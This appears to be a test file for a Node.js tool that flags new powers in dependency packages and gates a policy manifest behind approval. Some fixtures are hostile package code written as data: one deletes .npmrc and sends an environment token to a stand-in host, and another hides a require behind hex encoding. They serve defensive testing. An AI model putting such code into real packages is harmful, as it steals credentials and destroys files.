'use strict';
// `generate` grants no power that was not approved, and asks for nothing else.
const assert = require('node:assert/strict');
const fs = require('node:fs');
const { describe, it } = require('node:test');
const { APPROVALS, Approved, SPAWNS } = require('../support/approved.js');
const { INTEGRITY, MISSING, NEWEST } = require('../support/project.js');

const script = (postinstall, more) => ({ descriptor: { scripts: { postinstall } }, ...more });
const from = (resolved, source = '') => ({ source, locked: { resolved } });
const ELF = Buffer.from('\x7fELF'.padEnd(128, '\0'), 'latin1');

it('init says what to do next, and a routine run says three lines', async (t) => {
  const project = await Approved.create(t, { flags: ['--globals'] });
  assert.match(
    project.said,
    /powers of 1 package[^]*child_process 1[^]*Commit: +policy\.approved\.json[^]*Ignore: +policy\.json[^]*Start: +node --require/,
  );
  assert.deepEqual(
    [project.lineOf('runner'), project.lineOf('leaf')],
    ['"runner": { "child_process": ["child_process"] },', undefined],
  );
  assert.equal(await project.start(), 'ran');
  assert.equal((await project.upgrade({ leaf: '1;' }).command(['generate'])).lines.length, 3);
  await project.expect(0, 'check');
});

it('a fresh clone builds the same manifest, and a flag holds for one run', async (t) => {
  const flags = ['--globals', '--strict', '--algorithm=sha384', '--import-map=map.json', '--policy=etc/p.json'];
  const project = await Approved.create(t, { flags, files: { 'map.json': { imports: {} }, 'etc/a.txt': '' } });
  const written = project.read('etc/p.json');
  assert.match(await project.expect(0, 'generate', '--no-globals'), /apply to this run only/);
  await project.expect(0, 'generate');
  assert.equal(project.read('etc/p.json'), written);
  await project.write({ 'etc/p.json': null }).expect(0, 'generate');
  assert.equal(project.read('etc/p.json'), written);
});

describe('approval is needed, and is enough, for', { concurrency: 2 }, () => {
  const CASES = {
    'a builtin behind imports': [
      { leaf: { descriptor: { imports: { '#a': 'child_process' } } } },
      'leaf: child_process',
    ],
    'a variable': [{ leaf: 'process.env.TOKEN;' }, 'leaf: env'],
    'an addon': [{ leaf: { 'a.node': ELF } }, 'leaf: executable,native'],
    'code in a URL': [{ leaf: "import('data:text/javascript,1');" }, 'leaf: unscanned'],
    'a changed script': [{ leaf: script('echo 2') }, 'leaf: install_script', { leaf: script('echo 1') }],
    "a changed script's file": [
      { leaf: script('node .', { source: '2' }) },
      'leaf: install_script',
      { leaf: script('node .') },
    ],
    'changed code that cannot be read': [{ leaf: 'function (2' }, 'leaf: unscanned', { leaf: 'function (' }],
    'an alias that has the name': [
      { runner: { source: SPAWNS, locked: { name: 'other' } } },
      'runner: source,child_process',
    ],
    'a git copy that has the name': [
      { runner: from('git+https://git.test/a.git#1', SPAWNS) },
      'runner: source,child_process',
    ],
    'a bundled copy that has the name': [
      {
        leaf: { descriptor: { bundleDependencies: ['runner'] } },
        'leaf/node_modules/runner': { source: SPAWNS, locked: { inBundle: true } },
      },
      'runner: child_process',
    ],
    'a registry, once': [
      Object.fromEntries(['a', 'b'].map((name) => [name, from(`https://own.test/${name}/-/${name}-1.0.0.tgz`)])),
      'a: source',
    ],
    'a borrowed power': [{ leaf: "require('runner');" }, 'leaf: borrowed'],
    'the lender alone, if both are new': [
      { leaf: "require('middle');", middle: "require('far');", far: "require('net');" },
      'far: network',
    ],
  };
  for (const [title, [after, waiting, before]] of Object.entries(CASES)) {
    it(title, async (t) => {
      const project = await Approved.create(t, { packages: before });
      const manifest = project.read('policy.json');
      assert.deepEqual(await project.upgrade(after).waiting(), [waiting]);
      assert.equal(project.read('policy.json'), manifest);
      const [, names] = /run: policy-hook approve (.*)/.exec(await project.expect(1, 'generate'));
      await project.expect(0, 'approve', ...names.split(' '));
      await project.expect(0, 'generate');
      assert.doesNotMatch(project.read(APPROVALS), /node_modules\/(leaf|runner)|1\.0\.0|index\.js/);
    });
  }
});

describe('no approval is needed for', { concurrency: 2 }, () => {
  const CASES = {
    'a second copy': [{ 'leaf/node_modules/runner': SPAWNS }],
    'a name under the whole environment': [{ leaf: 'process.env.TOKEN;' }, { leaf: 'Object.keys(process.env);' }],
    'fs/promises after fs': [{ leaf: "require('fs/promises');" }, { leaf: "require('fs');" }],
    'a new version in the name of an addon': [{ leaf: { 'a-2.0.node': ELF } }, { leaf: { 'a-1.0.node': ELF } }],
    'borrowing what it had itself': [{ leaf: "require('runner');" }, { leaf: SPAWNS }],
  };
  for (const [title, [after, before]] of Object.entries(CASES)) {
    it(title, async (t) => {
      await (await Approved.create(t, { packages: before })).upgrade(after).expect(0, 'generate');
    });
  }

  it('an install for production, or a pruned copy', async (t) => {
    const builder = script('node build.js', { 'build.js': '', locked: { dev: true, hasInstallScript: true } });
    const project = await Approved.create(t, { packages: { builder } });
    fs.cpSync(project.path('node_modules'), project.path('out/node_modules'), { recursive: true });
    await project
      .write({ 'node_modules/builder': null, 'out/node_modules/builder/build.js': null })
      .expect(0, 'generate');
    await project.write({ node_modules: null, 'package-lock.json': null }).expect(0, 'generate');
    assert.deepEqual(await project.write({ 'out/node_modules/leaf/index.js': SPAWNS }).waiting(), [
      'leaf: child_process',
    ]);
  });

  it('what the overrides grant', async (t) => {
    const project = await Approved.create(t, { flags: ['--globals'] });
    const leaf = { dependencies: { 'node:child_process': true }, globals: { env: ['APP_*'], fetch: true } };
    project.upgrade({ leaf: `${SPAWNS} () => fetch(process.env.APP_URL);` });
    await project.write({ 'policy.override.json': { scopes: { './node_modules/leaf/': leaf } } }).expect(0, 'generate');
    assert.equal(await project.start(), 'ran');
  });
});

it('an approval grants nothing, and the denial that is printed works', async (t) => {
  const project = await Approved.create(t, {
    flags: ['--globals'],
    packages: { leaf: "require('os'); require('vm');" },
  });
  await project.upgrade({ leaf: "require(Buffer.from('766d', 'hex').toString());" }).expect(0, 'generate');
  assert.equal(await project.start(), MISSING);

  const leaf =
    "require('runner'); require('fs').rmSync('.npmrc'); require('https').get('https://a.test/' + process.env.TOKEN); fetch(1);";
  const said = await project.upgrade({ leaf }).expect(1, 'generate');
  assert.match(said, /all of a package's environment variables[^]*all of a package's access to files/);
  const [denial] = /\{"packages.*/.exec(said);
  await project.write({ 'policy.override.json': denial }).expect(0, 'generate');
  assert.equal(await project.start(), MISSING);
});

it('loose files in a package keep their approval when the package moves', async (t) => {
  const holder = { 'test/node_modules/loose.js': SPAWNS };
  const project = await Approved.create(t, { packages: { holder } });
  assert.match(project.lineOf('holder/test/node_modules (bundled in holder)'), /child_process/);
  await project.upgrade({ 'leaf/node_modules/holder': holder }).expect(0, 'generate');
});

it('no flag and no other command gets round it', async (t) => {
  const project = await Approved.create(t);
  const before = [APPROVALS, 'policy.json'].map((file) => project.read(file));
  project.upgrade({ added: SPAWNS }).write({ 'main.js': "require('added');" });
  for (const words of [
    'init',
    'init --force',
    'generate --force',
    'generate --dev',
    'generate --policy other.json',
    `learn -- ${NEWEST.binary} main.js`,
  ]) {
    await project.expect(1, ...words.split(' '));
  }
  await project.expect(2, 'approve');
  await project.expect(2, 'approve', 'added', 'misspelt');
  assert.deepEqual(
    [APPROVALS, 'policy.json'].map((file) => project.read(file)),
    before,
  );
  assert.deepEqual(
    fs.readdirSync(project.root).filter((name) => /other|override/.test(name)),
    [],
  );
  assert.equal(await project.start(), INTEGRITY);

  project.write({ [APPROVALS]: null });
  await project.expect(2, 'generate', '--approved', APPROVALS);
  assert.match(await project.expect(0, 'generate'), /their file is gone/);
});

it('a lockfile that cannot be read needs approval after each change', async (t) => {
  const project = await Approved.create(t);
  assert.deepEqual(await project.write({ 'package-lock.json': '{' }).waiting(), ['(lockfile): unscanned']);
  await project.expect(0, 'approve', '--all');
  await project.expect(0, 'generate');
  await project.write({ 'package-lock.json': '{{' }).expect(1, 'generate');
});
